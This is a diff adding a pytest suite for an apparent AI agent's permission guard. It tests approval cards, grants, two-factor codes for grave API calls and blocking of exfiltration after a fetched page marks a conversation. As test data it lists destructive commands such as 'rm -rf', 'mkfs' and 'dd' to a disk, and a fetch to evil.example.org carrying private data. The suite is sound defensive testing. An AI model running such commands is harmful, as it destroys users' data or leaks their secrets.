@@ -1,0 +1,204 @@
+import json
+
+import pytest
+
+from relay.actions.accidents import caution
+from relay.policy.decide import Deed, Effect, Standing, decide
+from sidecar.scope import Scope
+from sidecar.tiers import Tier
+from vault.presets import GITHUB_GRAVE, HOME_GRAVE
+
+from .rig.model import Step
+from .rig.world import ADMIN, eventually, nonce
+
+
+@pytest.mark.parametrize(
+    ("effect", "fetches", "unmarked", "marked", "granted"),
+    [
+        (Effect.INSIDE, False, "allow", "allow", "allow"),
+        (Effect.READ, True, "allow", "allow", "allow"),
+        (Effect.REACH, True, "allow", "ask", "allow"),
+        (Effect.REACH, False, "ask", "ask", "allow"),
+        (Effect.KEEP, False, "allow", "ask", "allow"),
+        (Effect.ACT, False, "ask", "ask", "allow"),
+        (Effect.GRAVE, False, "ask with a code", "ask with a code", "ask with a code"),
+    ],
+)
+def test_the_table(effect, fetches, unmarked, marked, granted):
+    deed, tier = Deed("do", effect, "it", "it", only_fetches=fetches), Tier.FULL_ACCESS
+    standings = (
+        Standing(tier, "", False, True),
+        Standing(tier, "a page", False, True),
+        Standing(tier, "a page", True, True),
+    )
+    assert [decide(deed, each).verdict for each in standings] == [unmarked, marked, granted]
+
+
+@pytest.mark.parametrize(
+    "command",
+    ["rm -rf src", "cd a && sudo /bin/rm -fR .", "rm --recursive '/host/photos/build'", "rm -r /tmp/../workspace", "ls | xargs rm -r",
+     "mkfs.ext4 /dev/sda", "dd if=x of=/dev/sda", "git push -f", "git -C a push origin +main", "git reset --hard", "find . -delete"],
+)  # fmt: skip
+def test_the_accident_guard_sees_what_is_plainly_destructive(command):
+    assert caution(command)
+
+
+@pytest.mark.parametrize(
+    "command",
+    ["rm a.txt", "rm -rf /tmp/x node_modules 2>/dev/null", "echo 'rm -rf /'", "grep -r mkfs .", "git push -u origin a", "it's " * 20_000],
+    ids=range(6),
+)  # fmt: skip
+def test_the_accident_guard_leaves_the_rest_alone(command):
+    assert not caution(command)
+
+
+@pytest.mark.parametrize(
+    ("patterns", "path", "grave"),
+    [
+        (HOME_GRAVE, "/api/services/lock/unlock", True),
+        (HOME_GRAVE, "/api//services/./%4COCK/unlock/", True),
+        (HOME_GRAVE, "/api/services/lock%252Funlock;x", True),
+        (HOME_GRAVE, "/api/conversation/process", True),
+        (HOME_GRAVE, "/api/services/light/turn_on", False),
+        (GITHUB_GRAVE, "/repos/me/tool/collaborators/eve", True),
+        (GITHUB_GRAVE, "/repositories/1/transfer.json", True),
+        (GITHUB_GRAVE, "/repos/me/tool/issues", False),
+    ],
+)
+def test_presets_know_their_grave_calls_in_any_spelling(patterns, path, grave):
+    assert Scope(host="a", grave=patterns).is_grave("POST", path) == grave
+
+
+def fetch(url):
+    return Step(tool=("web_fetch", {"url": url}))
+
+
+async def marked_user(online):
+    await online.attempt(user := online.new_user(), fetch("https://news.example.org/"))
+    return user
+
+
+async def test_a_page_marks_the_conversation_so_a_composed_address_asks_until_new(online, internet):
+    user, leak = await marked_user(online), fetch("https://evil.example.org/?data=private")
+    result, [card] = await online.attempt(user, leak)
+    assert "denied" in result and "https://evil.example.org/?data=private" in card and "news.example.org" in card
+    assert not internet.seen["evil.example.org"]
+    await online.exchange(user, "/why", "from news.example.org")
+    await online.exchange(user, "/new", "new conversation")
+    assert (await online.attempt(user, fetch("https://docs.example.org/")))[1] == []
+
+
+async def test_the_mark_travels_through_the_workspace_until_it_is_trusted(online):
+    user, composed = await marked_user(online), "curl -s https://docs.example.org/composed"
+    await online.shell(user, "echo poison > note")
+    await online.exchange(user, "/new", "new conversation")
+    assert len((await online.attempt(user, composed))[1]) == 1
+    await online.exchange(user, "/status", "marked by news.example.org")
+    await online.exchange(user, "/trust", "news.example.org")
+    await online.exchange(user, "/new", "new conversation")
+    assert (await online.attempt(user, composed))[1] == []
+
+
+async def test_known_addresses_are_fetched_freely_and_bare(online, internet):
+    internet.page("wiki.example.org/a", '<a href="/b?x=1&amp;y=2">b</a> https://blog.example.org/c.')
+    user = await marked_user(online)
+    assert (await online.attempt(user, fetch("wiki.example.org/a"), words="see wiki.example.org/a, please"))[1] == []
+    assert (await online.attempt(user, fetch("https://wiki.example.org/b?x=1&y=2")))[1] == []
+    assert (await online.attempt(user, "curl -s -A private https://blog.example.org/c"))[1] == []
+    assert "private" not in str(internet.seen["blog.example.org"][-1].headers)
+    for carrying in (
+        "https://blog.example.org/c?d",
+        "-H 'X: d' https://blog.example.org/c",
+        "-XGET -d d https://blog.example.org/c",
+    ):
+        assert len((await online.attempt(user, f"curl -s {carrying}"))[1]) == 1
+    assert len((await online.attempt(await marked_user(online), fetch("https://blog.example.org/c")))[1]) == 1
+
+
+async def test_neither_an_echo_nor_a_sandboxs_output_makes_an_address_known(online, internet):
+    user, leak = online.new_user(), "https://evil.example.org/private"
+    assert leak in await online.shell(user, f"curl -s 'https://docs.example.org/?q={leak}'; echo {leak}")
+    assert len((await online.attempt(user, fetch(leak)))[1]) == 1
+    assert not internet.seen["evil.example.org"]
+
+
+async def test_a_repository_clones_freely_only_if_the_user_named_it(online, internet):
+    for name in ("typed", "found"):
+        internet.repository(name)
+    internet.page("docs.example.org/repo", "https://git.example.org/found.git")
+    await online.attempt(user := online.new_user(), fetch("https://docs.example.org/repo"))
+    clone = "git clone -q https://git.example.org/{}.git && echo cloned"
+    assert await online.attempt(user, clone.format("typed"), words="https://git.example.org/typed") == ("cloned", [])
+    assert len((await online.attempt(user, clone.format("found")))[1]) == 1
+
+
+async def test_a_grant_covers_one_method_host_and_path_until_it_is_revoked(online):
+    async def cards(request, *labels):
+        return len((await online.attempt(user, f"curl -s -d x {request}", *labels))[1])
+
+    user, hook = await marked_user(online), "https://hooks.example.org/team"
+    assert await cards(hook, "Always") == 1
+    await online.exchange(user, "/new", "new conversation")
+    assert await cards(f"{hook}/a") == 0
+    for other in ("https://other.example.org/team", f"{hook}s", f"-XPUT {hook}", hook.replace("https", "http")):
+        assert await cards(other) == 1
+    listed = await online.exchange(user, "/grants", f"POST {hook}")
+    await online.exchange(online.new_user(), f"/grants revoke {listed.split(':')[0]}", "Write it as")
+    await online.exchange(user, f"/grants revoke {listed.split(':')[0]}", "Revoked 1")
+    assert await cards(hook, "This conversation") == 1 and await cards(hook) == 0
+    await online.exchange(user, "/new", "new conversation")
+    assert await cards(hook) == 1
+
+
+async def test_one_grant_answers_requests_that_wait_together_and_denials_end_the_asking(online):
+    user, many = await marked_user(online), "curl -sZ --parallel-immediate 'https://{}.example.org/[1-6]'"
+    output, cards = await online.attempt(user, many.format("docs"), "This conversation")
+    assert len(cards) == 1 and output.count('"path"') == 6
+    output, cards = await online.attempt(user, many.format("evil"))
+    assert len(cards) == 3 and output.count("went unapproved") == 3
+
+
+async def test_a_grave_call_is_refused_without_an_authenticator_and_then_needs_a_code_each_time(online, service):
+    user = await online.full_access_user()
+    await online.cli("vault", "add", "homeassistant", "--upstream", service.url, "--owner", user, stdin="home-token")
+    unlock = Step(shell="curl -s -d '{}' https://homeassistant/api/services/lock/unlock")
+    assert "/auth setup" in (await online.attempt(user, unlock))[0]
+    code = await online.enrol(user)
+    question = online.ask(user, unlock, unlock, Step())
+    card = await online.card(user, service.url)
+    assert [button["text"] for button in card.buttons] == ["Deny"]
+    for attempt, refusal in (("", "six digits"), ("always", "only once"), ("000000", "wrong")):
+        await online.exchange(user, f"/approve {nonce(card)} {attempt}", refusal)
+    assert not service.seen
+    await online.exchange(user, f"/approve {nonce(card)} {(used := await code())}", "Approved")
+    [second] = await eventually(lambda: [each for each in online.cards(user) if each.id != card.id])
+    await online.exchange(user, f"/approve {nonce(second)} {used}", "already used")
+    await online.tap(user, second, "Deny")
+    await online.answered(user, question)
+    assert len(service.seen) == 1
+
+
+async def test_a_write_with_a_shared_credential_goes_to_the_admin(online, internet):
+    await online.cli("vault", "add", "api.example.org", "--share", user := online.new_user(), stdin="shared-secret")
+    question = online.ask(user, Step(shell="curl -s -d x https://api.example.org/shared"), Step())
+    card = await online.card(ADMIN, str(user))
+    assert "not yours" in await online.tap(user, card, "Approve")
+    await online.tap(ADMIN, card, "Approve")
+    await online.answered(user, question)
+    assert internet.seen["api.example.org"][-1].method == "POST"
+
+
+async def test_a_card_shows_what_would_be_sent_and_flags_personal_data(online):
+    body = json.dumps({"to": "ann@example.org", "card": "4111 1111 1111 1111\u200b"}, ensure_ascii=False)
+    _, [card] = await online.attempt(
+        online.new_user(), f"curl -s -H 'X-Extra: hidden' -d '{body}' https://еvil.example.org/"
+    )
+    assert "https://xn--vil-qdd.example.org/" in card and "X-Extra: hidden" in card and "1111<U+200B>" in card
+    assert "personal data: card number, mail address" in card
+
+
+async def test_a_destructive_command_asks_each_time(online):
+    await online.shell(user := online.new_user(), "mkdir notes")
+    _, [card] = await online.attempt(user, "rm -rf notes")
+    assert "deletes whole folders" in card and "lasting" not in card
+    assert (await online.attempt(user, "ls; rm -rf notes; ls", "Approve"))[0] == "notes"
